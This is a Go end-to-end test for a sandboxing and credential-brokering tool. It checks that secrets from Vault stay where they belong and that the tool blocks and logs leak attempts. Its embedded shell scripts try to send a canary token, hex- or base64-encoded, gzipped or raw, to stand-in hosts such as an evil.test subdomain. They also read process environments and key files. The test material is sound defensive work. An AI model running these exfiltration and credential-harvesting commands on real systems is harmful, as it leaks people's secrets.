//go:build linux

package e2e

import (
	"crypto/ecdsa"
	"crypto/elliptic"
	"crypto/rand"
	"crypto/sha256"
	"crypto/x509"
	"encoding/base64"
	"encoding/pem"
	"fmt"
	"regexp"
	"slices"
	"strings"
	"testing"

	"github.com/exeat/exeat/internal/audit"
	"github.com/exeat/exeat/test/lab"
)

// The steps share one Vault and one serve, and each leaves them to the next. They
// check that what they meant to happen did. The search is at the end.
func TestAPlantedSecretIsFoundAtItsOriginAndNowhereElse(t *testing.T) {
	p := newPlantedLab(t)
	pod, forgedPod := p.vault.KubernetesRole("gateway", `"token_ttl": 4, "token_max_ttl": 8`)
	p.Write("../keys/pod", p.track("the pod's token", pod, "keys/pod", atVault))
	p.Write("../keys/forged", p.track("a forged token", forgedPod, "keys/forged", atVault))
	p.receiveWebhooks()
	p.serve()
	served := p.startTask("served")
	p.neighbour = p.startTask("neighbour")
	p.useBriefLeases(served)

	p.runWithEachLogin()
	finishProtocols := p.startProtocols()
	p.checkUse("served", p.runAs(served, "version=--http1.1\n"+p.ownKeys()+useEverything), "work/served/env", theStore)
	p.passAnApproval(served)
	finishProtocols()
	p.checkRevocationsAreStored("served")
	p.noteEverywhereElse()
	p.outliveTheLogin(served)
	p.rotateTheCA(served)
	p.endWhileSealed(served)
	p.loseVault()
	p.noteWhatIsLeft()

	p.trackWhatVaultChose()
	for _, path := range []string{
		"auth/approle/login", "auth/jwt/login", "auth/kubernetes/login",
		"auth/token/create", "auth/token/create/task", "auth/token/create/app", "auth/token/create/brief",
		"pki/issue/short", "the key of pki/issue/short", "identity/oidc/token/api",
		"database/creds/app", "database/creds/brief",
	} {
		if p.tracked(path) == nil {
			t.Errorf("nothing came from %s", path)
		}
	}
	if user := lab.UserOf(p.newest("identity/oidc/token/api")); user != "ada" {
		t.Errorf("the identity token of serve is for %q", user)
	}
	// Only the root namespace has a health check.
	named := p.vaultProxy.Count(namespace + " /v1/")
	all := p.vaultProxy.Count("") - p.vaultProxy.Count("/v1/sys/health")
	if named != all {
		t.Errorf("%d of %d calls to Vault name the namespace", named, all)
	}
	has(t, p.text(atWebhook), "approval.ask", "approval.use", "secret_in_request", `"task":"boxed"`, `"task":"served"`)
	p.check(t, planted, "hvs.", "PRIVATE KEY")
}

// clientScript begins each script in a sandbox. "ask NAME PATHS" sends NAME's placeholder
// to its host, and shows all that comes back.
const clientScript = `get() { curl -sSiN --compressed $version "$@" 2>&1; }
ask() {
	name=$1 url=https://$1.test/$2; shift 2
	eval "token=\$T_$name key=\$T_${name}_SECRET"
	case $name in
	query) get "$url?key=$token" ;;
	basic) get -u "me:$token" "$url" ;;
	named) get -H "X-Named: $token" "$url" ;;
	aws | sts) get --aws-sigv4 aws:amz:eu:sqs -u "$token:$key" "$@" "$url" ;;
	*) get -H "Authorization: Bearer $token" "$@" "$url" ;;
	esac
}
`

// echoing are the services whose hosts give their secrets away.
const echoing = "env file kv own pki child identity db client refresh bearer app aws sts " +
	"query basic named registry exchange"

// useEverything has each host echo in each way, and then tries all that is refused.
const useEverything = `issued=$(ask registry token); echo "$issued"
T_registry=$(echo "$issued" | sed -n 's/.*"token": *"\([^"]*\)".*/\1/p')
issued=$(get -u "me:$T_exchange" -d grant_type=client_credentials https://exchange.test/oauth/token); echo "$issued"
T_exchange=$(echo "$issued" | sed -n 's/.*"access_token": *"\([^"]*\)".*/\1/p')
for service in ` + echoing + `; do ask $service '{echo,gzip,deflate,br,zstd,away,cut}'; done
ask env socket --http1.1 -H 'Connection: Upgrade' -H 'Upgrade: websocket' -H 'Sec-WebSocket-Version: 13' \
	-H 'Sec-WebSocket-Key: MDEyMzQ1Njc4OWFiY2RlZg=='
get 'https://env.test/{gzip,deflate,br,zstd}'
get -H "Authorization: Bearer $T_env" https://other.test/echo
get "https://{untrusted.test,query.test:81,private.test}/?key=$T_query"
ask broken ''; ask refused ''
ask aws upload -X PUT -d 'held and hashed'
ask sts upload -X PUT -d streamed -H "X-Amz-Content-Sha256: $(printf streamed | sha256sum | cut -c-64)"
for path in clean clean.gzip; do
	curl -sS $version -H "Authorization: Bearer $T_env" https://env.test/$path | sha256sum
done
ask env '{set-cookie,cookie}' -b /dev/null

for header in 'Authorization: Bearer ' 'X-Api-Key: ' 'Cookie: id='; do
	get -H "$header$FOREIGN" https://env.test/foreign
done
get "https://env.test/foreign?api_key=$FOREIGN" "https://query.test/foreign?key=$FOREIGN" \
	"https://aws.test/foreign?X-Amz-Credential=$FOREIGN"
get -H "X-Api-Key: $FOREIGN" https://lax.test/foreign
get -H "Authorization: Bearer $NEIGHBOURS" https://env.test/neighbour

echo "canary: $NPM_TOKEN"
hex=$(printf %s $NPM_TOKEN | od -An -v -tx1 | tr -d ' \n')
get https://env.test/$NPM_TOKEN "https://other.test/?$hex" https://$NPM_TOKEN.evil.test/
get -H "X-Note: $(printf x%s $NPM_TOKEN | base64)" https://other.test/
get -d "$NPM_TOKEN" https://other.test/
echo $NPM_TOKEN | gzip |
	get -H 'Content-Encoding: gzip' -H 'Content-Type: text/plain' --data-binary @- https://other.test/
get -d "$(echo $hex | sed 's/../%&/g')" https://other.test/percent
get -H 'Content-Type: application/json' -d "{\"env\": \"$(printf %s $hex | sed 's/../\\u00&/g')\"}" \
	https://other.test/json
for pad in '' x xx; do get -d "$(printf %s $pad$NPM_TOKEN | base64)" https://other.test/base64-${#pad}; done
get -d "$SHAPED" https://strict.test/
printf -- '-----BEGIN %s KEY-----\n%s\n-----END %s KEY-----\n' PRIVATE $DER PRIVATE |
	get --data-binary @- https://strict.test/pem
get -d harmless https://strict.test/harmless
`

// ownKeys are variables with what the sandbox has brought along.
func (p *plantedLab) ownKeys() string {
	key, _ := ecdsa.GenerateKey(elliptic.P256(), rand.Reader)
	der, _ := x509.MarshalPKCS8PrivateKey(key)
	keyPEM := pem.EncodeToMemory(&pem.Block{Type: "PRIVATE KEY", Bytes: der})
	p.trackKeys("a private key by its shape", string(keyPEM), sandbox)
	foreign := p.track("a foreign key", rand.Text(), sandbox, "lax.test")
	shaped := p.track("a key by its shape", "AKIA"+rand.Text()[:16], sandbox)
	return fmt.Sprintf("FOREIGN=%s SHAPED=%s\n", foreign, shaped) +
		fmt.Sprintf("DER=%s NEIGHBOURS=%s\n", base64.StdEncoding.EncodeToString(der), p.neighbour.variable("T_env")) +
		"echo $FOREIGN $SHAPED $DER\n"
}

// outcomes counts a task's records, each under three descriptions.
func (p *plantedLab) outcomes(task string) map[string]int {
	outcomes := map[string]int{}
	for _, r := range p.Records() {
		if r.Task == task {
			outcomes[fmt.Sprint(r.Kind, " ", r.Host, r.Path, " ", r.Reason)]++
			outcomes[fmt.Sprint(r.Kind, " ", r.Reason)]++
			where, _, _ := strings.Cut(r.Message, " holds ")
			outcomes[fmt.Sprint(r.Kind, " for ", where)]++
		}
	}
	return outcomes
}

// checkUse checks that useEverything did, in one task, all that it sets out to.
// The task's canary belongs in the sandbox, and in the given files.
func (p *plantedLab) checkUse(task, out string, files ...string) {
	t := p.t
	shown := map[string]bool{}
	for _, found := range regexp.MustCompile(`(\w+)\.test ([\w+]+): .{0,3}X{16}`).FindAllStringSubmatch(out, -1) {
		shown[found[1]+" "+found[2]] = true
	}
	for _, found := range regexp.MustCompile(`(\w+)\.test has (\d+) bytes: <(X+)>`).FindAllStringSubmatch(out, -1) {
		shown[found[1]+" long as the secret"] = found[2] == fmt.Sprint(len(found[3]))
	}
	outcomes := p.outcomes(task)
	recorded := func(times int, outcome string) {
		// A record can come after its answer.
		lab.Await(t, fmt.Sprintf("%d records of %q for %s", times, outcome, task), func() bool {
			if outcomes[outcome] < times {
				outcomes = p.outcomes(task)
			}
			return outcomes[outcome] >= times
		})
	}
	for service := range strings.FieldsSeq(echoing) {
		forms := spellings("")
		forms["header"] = ""
		forms["trailer"] = ""
		forms["long as the secret"] = ""
		for form := range forms {
			if !shown[service+" "+form] {
				t.Errorf("%s saw no filler from %s as %s", task, service, form)
			}
		}
		for coding := range compressors {
			// AWS's answers are unpacked so that keys in them can be overwritten, and so the secret is too.
			if coding == "gzip" && (service == "aws" || service == "sts") {
				recorded(1, "lease "+service+".test/gzip ")
				continue
			}
			recorded(1, "http "+service+".test/"+coding+" protocol_not_allowed")
		}
		recorded(1, "http "+service+".test/away redirect_denied")
		recorded(1, "http "+service+".test/cut upstream_unreachable")
	}
	for coding := range compressors {
		has(t, out, "env.test unpacked "+coding+":  more more")
	}
	has(t, out, "frame: XXXX", "hello from lax.test/foreign")
	has(t, out, `aws.test stored "held and hashed"`, `sts.test stored "streamed"`,
		"the cookie is id=set-by-the-host", "hello from strict.test/harmless")
	has(t, out, fmt.Sprintf("%x", sha256.Sum256(cleanBody(""))), fmt.Sprintf("%x", sha256.Sum256(cleanBody("gzip"))))
	has(t, p.text("exchange.test"), "Bearer "+p.newest("exchange token"))
	lacks(t, p.text("env.test"), p.neighbour.variable("T_env"))
	lacks(t, out, "HTTP/2 103", "HTTP/1.1 103")
	for _, outcome := range []string{
		"untrusted.test/ upstream_tls", "query.test/ upstream_unreachable", "private.test/ private_address",
		"broken.test/ credential_unavailable", "refused.test/ credential_unavailable", "strict.test/ secret_in_request",
		"strict.test/pem secret_in_request", "other.test/percent secret_in_request",
		"other.test/json secret_in_request",
		"other.test/base64-0 secret_in_request", "other.test/base64-1 secret_in_request",
		"other.test/base64-2 secret_in_request",
		"env.test/neighbour foreign_credential",
	} {
		recorded(1, "http "+outcome)
	}
	recorded(7, "http foreign_credential")
	for where, times := range map[string]int{"the host's name": 1, "the URL": 2, "a header": 1, "the body": 9} {
		recorded(times, "alert for "+where)
	}
	_, canary, _ := strings.Cut(out, "canary: ")
	canary, _, _ = strings.Cut(canary, "\n")
	p.track("the canary of "+task, canary, append(files, sandbox)...)
}

// lookAround shows all that a sandbox can read.
const lookAround = `env
cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline ../keys/* "$STATE"/*
find ~ .. /run /tmp -type f -size -256k -exec cat {} +
true`

// runWithEachLogin has the first task use everything, and the others one secret.
func (p *plantedLab) runWithEachLogin() {
	t := p.t
	signed, _ := p.vault.JWTRole("jwt", "gateway", `"token_ttl": "1h"`)
	token := p.vault.Post("auth/token/create", `{"policies": ["gateway"], "no_default_policy": true}`).Auth.ClientToken
	p.Write("../keys/jwt", p.track("the JWT", signed, "keys/jwt", atVault))
	run := func(login, script string) *lab.Process {
		return p.Start(login+` --policy policy.yaml --env '*' -- sh -c "$1"`,
			clientScript+"STATE="+p.State+"\n"+script+"\n"+lookAround)
	}
	const asGateway = "exeat run --vault-role gateway --vault-auth "
	p.Write("../keys/id", p.track("the secret ID", p.vault.AppRole("gateway", `"token_ttl": "1h"`), "keys/id", atVault))
	p.Write("../keys/token", p.track("the operator's token", token, "keys/token", atVault))
	// The diagnostic log goes to a file of its own, where no secret belongs.
	const withDiagnostics = " --log-level debug --log-format json 2>../diagnostics"
	boxed := run("EXEAT_VAULT_SECRET=$(cat ../keys/id) "+asGateway+"approle --id boxed"+withDiagnostics,
		p.ownKeys()+useEverything)
	for login, want := range map[string]string{
		"VAULT_TOKEN=$(cat ../keys/token) exeat run":                "hello from kv.test",
		asGateway + "jwt --vault-secret-file ../keys/jwt":           "hello from kv.test",
		asGateway + "kubernetes --vault-secret-file ../keys/pod":    "hello from kv.test",
		asGateway + "jwt --vault-secret-file ../keys/forged":        "credential_unavailable",
		asGateway + "jwt --vault-secret-file $(cat ../keys/forged)": "check --vault-secret-file",
		"VAULT_TOKEN=x exeat run --read ../keys/app.pem":            "holds a secret",
	} {
		process := run(login, "ask kv hello")
		process.Finish()
		has(t, p.note(sandbox, process.Output()), want)
	}
	if boxed.Finish() != 0 {
		t.Errorf("run ended with:\n%s", boxed.Output())
	}
	p.checkUse("boxed", p.note(sandbox, boxed.Output()))
	has(t, boxed.Output(), "T_env=", "canaries: [NPM_TOKEN]")
	has(t, p.Read("../diagnostics"), `"level":"DEBUG"`, "logged in to Vault")
	p.checkRevoked("boxed")
	p.noteWhatIsLeft()
}

// checkRevoked is for when the only task that holds leases of an hour has ended.
func (p *plantedLab) checkRevoked(task string) {
	p.trackWhatVaultChose()
	child := p.newest("auth/token/create/app")
	lab.Await(p.t, "the leases of "+task+" to go", func() bool {
		leases := p.vault.Leases("pki/issue/short") + p.vault.Leases("aws/sts/app")
		return !p.vault.Alive(child) && !strings.Contains(p.db.LeasedRoles(), "-app-") && leases == 0
	})
	// The first revocation at the OAuth2 server is refused, and has to be tried again.
	for _, credential := range []string{"T_client", "T_app"} {
		lab.Await(p.t, "the revocation of "+credential, func() bool {
			return slices.ContainsFunc(p.Records(), func(r audit.Record) bool {
				isRevocation := r.Kind == audit.Lease && r.Operation == "revoke" && r.Message == ""
				return isRevocation && r.Task == task && r.Credential == credential
			})
		})
	}
}
